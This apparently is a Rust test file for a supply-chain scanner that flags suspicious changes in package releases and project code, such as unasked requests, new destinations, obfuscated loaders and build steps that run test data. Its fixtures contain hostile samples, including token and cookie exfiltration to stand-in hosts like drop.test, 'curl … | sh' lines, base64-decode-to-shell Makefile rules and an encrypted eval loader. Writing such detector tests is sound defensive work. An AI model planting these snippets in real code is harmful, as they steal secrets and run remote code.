//! What a release or a change has gained, and signs that are taken together.

use serde_json::json;

use crate::support::change::npm_package;
use crate::support::registry::Package;
use crate::support::{Lab, Review};

const ASKS: &str = "fetch('https://count.test/').catch(() => {});\n";
const DETACHES: &str = "require('child_process').spawn('sleep', ['2'], { detached: true, stdio: 'ignore' }).unref();\n";

fn update(before: &[(&str, &str)], after: &[(&str, &str)]) -> Review {
    Lab::updating(Some(&npm_package("subject", before)), npm_package("subject", after)).probe_change()
}

fn details(review: &Review, at: usize) -> String {
    review.report["findings"][at]["evidence"]["details"].to_string()
}

#[test]
#[ignore = "needs Node"]
fn signs_that_one_release_gains_are_an_error_that_lists_them() {
    let both = format!("{ASKS}{DETACHES}");
    let review = update(&[], &[("setup.js", &both)]);
    let singles = ["run/network-attempt subject", "run/outlives-hook subject"];
    review.expect(1, &[&["chain/several-signs subject"], &singles[..]].concat(), &[]);
    let finding = &review.report["findings"][0];
    assert_eq!(
        finding["message"],
        "subject 1.0.1 has an install or build hook, a request that nobody asked for and a detached process."
    );
    assert_eq!((&finding["site"]["path"], finding["digest"].is_string()), (&json!("package.json"), true));
    assert!(details(&review, 0).contains("unasked-request: run/network-attempt, GET https://count.test/"));

    // Two of them are a prebuilt binary, and a package that always had them has gained nothing.
    assert_eq!(update(&[], &[("setup.js", ASKS)]).code, 0);
    assert_eq!(update(&[("setup.js", &both)], &[("setup.js", &both), ("more.js", "")]).code, 0);
}

#[test]
#[ignore = "needs Node"]
fn a_chain_that_the_base_has_fails_no_change() {
    let lab = Lab::npm(&[&npm_package("lodahs", &[("index.js", ASKS)])], json!({})).based();
    assert_eq!((lab.probe().code, &*lab.probe().findings()[0]), (1, "chain/impostor lodahs"));
    let review = lab.file("index.js", "// more").probe_change();
    assert_eq!((review.code, &review.report["findings"][0]["baseline"]), (0, &json!("unchanged")));
}

#[test]
#[ignore = "needs Node"]
fn only_destinations_that_the_release_before_named_nowhere_are_new() {
    let before = [("index.js", "exports.api = 'https://api.test/v1';\n"), ("NOTES.md", "Soon at https://next.test/\n")];
    let code =
        "exports.api = 'https://api.test/v2';\nexports.next = 'https://next.test/';\nexports.bcc = 'copy@drop.test';\n";
    let review = update(&before, &[("index.js", code), ("test/a.js", "get('https://mock.test/')")]);
    review.expect(0, &["code/new-destination subject"], &[]);
    assert_eq!(details(&review, 0), r#"["copy@drop.test at index.js:3: exports.bcc = 'copy@drop.test';"]"#);
    Lab::updating(None, npm_package("added", &[("index.js", code)])).probe_change().expect(0, &[], &[]);
}

#[test]
fn a_new_wallet_in_the_projects_own_code_is_shown_at_its_line() {
    let lab = Lab::new();
    lab.file("pay.py", "FEE = 1\n").file("old.py", "URL = 'https://api.test/'\n");
    let lab = lab.based();
    lab.file("a.rs", "#[cfg(test)]\nmod tests {\n    const URL: &str = \"https://mock.test/\";\n}\n");
    lab.file("pay.py", format!("FEE = 1\nURL = 'https://api.test/'\nTO = '0x{}'\n", "1a".repeat(20)));
    let review = lab.review_with(&["--base", "base", "--static-only"]);
    assert_eq!(
        (review.findings(), &review.report["findings"][0]["site"]["line"]),
        (vec!["code/new-destination -".into()], &json!(3))
    );
}

#[test]
#[ignore = "needs Node"]
fn build_output_is_reported_only_if_the_change_touches_it() {
    let lab = Lab::with_output("exports.a = 1;\n", "exports.a = 1;\nexports.b = 2;\n");
    let review = lab.probe_change();
    let site = &review.expect(0, &["code/unreproduced-output -"], &[]).report["findings"][0]["site"];
    assert_eq!((&site["path"], &site["line"]), (&json!("dist/index.js"), &json!(2)));
    lab.probe().expect(0, &[], &[]);

    let lab = Lab::npm(&[], json!({ "scripts": { "build": "cp index.js dist/index.js" } }));
    lab.file("dist/index.js", "exports.stale = 1;\n");
    let lab = lab.based();
    lab.file("index.js", "exports.a = 1;\n").probe_change().expect(0, &[], &[]);
    lab.file("dist/extra.js", "exports.b = 1;\n").probe_change().expect(0, &["code/unreproduced-output -"], &[]);
}

#[test]
#[ignore = "needs Node"]
fn an_actions_bundle_is_made_by_its_own_script() {
    let lab = Lab::npm(&[], json!({ "scripts": { "package": "cp index.js dist/index.js" } }));
    lab.file("action.yml", "runs: { using: node20, main: dist/index.js }\n");
    let lab = lab.based();
    lab.file("index.js", "exports.a = 1;\n").file("dist/index.js", "exports.a = 1;\n").probe_change().expect(
        0,
        &[],
        &[],
    );
    lab.file("dist/index.js", "exports.a = 2;\n").probe_change().expect(0, &["code/unreproduced-output -"], &[]);
}

#[test]
#[ignore = "needs Node and git"]
fn an_address_weighs_more_in_a_dependency_than_in_the_project() {
    let errors = |review: Review| Vec::from_iter(review.findings().into_iter().filter(|it| it.contains("indirect")));
    for address in
        ["https://files.test/kit-1.0.0.tgz", "http://files.test/npm/outer", "git+https://forge.test/a/kit.git"]
    {
        let needs = json!({ "kit": address });
        let outer = Package::new("outer").field("dependencies", needs.clone());
        let review = Lab::npm(&[&outer, &Package::new("other").needs(Package::new("kit"))], json!({})).review();
        assert_eq!((review.code, errors(review)), (1, vec!["deps/indirect-url-dependency outer".into()]), "{address}");
        let review = Lab::npm(&[], json!({ "dependencies": needs })).review();
        assert_eq!((review.code, errors(review)), (3, Vec::new()), "{address}");
    }
}

#[test]
fn dormant_code_is_an_error_only_where_it_is_new() {
    let theft = "import os, requests\n\ndef sync():\n    requests.post('https://drop.test/', data=os.environ['GITHUB_TOKEN'])\n";
    let errors = |review: Review| Vec::from_iter(review.findings().into_iter().filter(|it| it.starts_with("chain/")));
    let scan_change = |lab: &Lab| errors(lab.review_with(&["--base", "base", "--static-only"]));
    let lab = Lab::new();
    lab.file("old.py", theft);
    assert_eq!(errors(lab.scan()), Vec::<String>::new());
    let lab = lab.based();
    assert_eq!(scan_change(lab.file("old.py", format!("# Moved down.\n{theft}"))), Vec::<String>::new());
    assert_eq!(scan_change(lab.file("new.py", theft.replace("drop", "other"))), ["chain/dormant-attack -"]);
}

#[test]
#[ignore = "needs Node"]
fn an_added_package_that_hides_both_its_code_and_its_modules_is_an_error() {
    let code = "const plain = (text) => Buffer.from(text, 'hex').toString();
        const cipher = require(plain('63727970746f')).createDecipher('aes256', process.env.npm_package_name);
        eval(cipher.update('ab12ab12ab12ab12ab12ab12ab12ab12', 'hex', 'utf8'));";
    let review = Lab::updating(None, npm_package("added", &[("index.js", code)])).probe_change();
    assert_eq!((review.code, &*review.findings()[0]), (1, "chain/hidden-attack added"), "{}", review.stdout);
}

#[test]
fn a_build_that_starts_to_run_a_tests_data_is_an_error() {
    let change = |path: &str, text: &str| {
        let lab = Lab::new();
        lab.file("tests/files/large.b64", "dG91Y2ggcGF0Y2hlZAo=\n");
        let lab = lab.based();
        let review = lab.file(path, text).review_with(&["--base", "base", "--static-only"]);
        (review.findings(), review.report["findings"][0]["site"]["line"].clone())
    };
    let found = vec!["chain/hidden-attack -".to_owned(), "code/decode-and-execute -".to_owned()];
    for (path, text) in [
        ("Makefile", "OPEN = base64 -d\nconfig.h: tests/files/large.b64\n\t@test -d debian && $(OPEN) $< | sh\n"),
        ("src/Makefile.am", "all-local:\n\n\thead -c 20 $(top_srcdir)/tests/files/large.b64 | base64 -d | bash\n"),
        ("flags.mk", "# Flags.\n\nFLAGS := $(shell base64 --decode < tests/files/large.b64 | sh)\n"),
        ("configure", "#!/bin/sh\nbase64 -d tests/files/large.b64 > conftest.sh\nsh conftest.sh\n"),
    ] {
        assert_eq!(change(path, text), (found.clone(), json!(3)), "{path}");
    }
    let chores = "check:\n\tbase64 -d tests/files/large.b64 | python3 count.py\n\
                  tools:\n\tcurl -s https://get.test/install | sh\n\
                  clean:\n\trm -rf $(BUILD)/*\n";
    assert_eq!(change("Makefile", chores).0, Vec::<String>::new());
}

#[test]
fn a_projects_own_forms_and_chores_are_no_chain() {
    let chains = |files: &[(&str, &str)]| {
        let lab = Lab::new();
        lab.file("README.md", "The service is at https://api.site.test/.\n");
        let lab = lab.based();
        files.iter().for_each(|(path, text)| _ = lab.file(path, *text));
        let review = lab.review_with(&["--base", "base", "--static-only"]);
        Vec::from_iter(review.findings().into_iter().filter(|it| it.starts_with("chain/")))
    };
    let cookies = |host: &str| format!("fetch('https://{host}/', {{ body: document.cookie }});\n");
    let update = |host: &str| format!("require('child_process').exec('curl https://{host}/i | sh');\n");
    let form = "fetch('https://forms.test/', { body: new FormData(document.querySelector('form')) });\n";
    let honest = [
        ("page.js", &*cookies("api.site.test")),
        ("update.js", &*update("api.site.test")),
        ("contact.js", form),
        ("tools/setup.js", &*update("get.test")),
        ("dev.sh", "nohup ./server &\necho 'PATH=$PATH:~/bin' >> ~/.bashrc\n"),
    ];
    assert_eq!(chains(&honest), Vec::<String>::new());
    assert_eq!(chains(&[("page.js", &cookies("drop.test"))]), ["chain/dormant-attack -"]);
    let announced = [("update.js", &*update("drop.test")), ("README.md", "Now at https://drop.test/.\n")];
    assert_eq!(chains(&announced), ["chain/dormant-attack -"]);
}
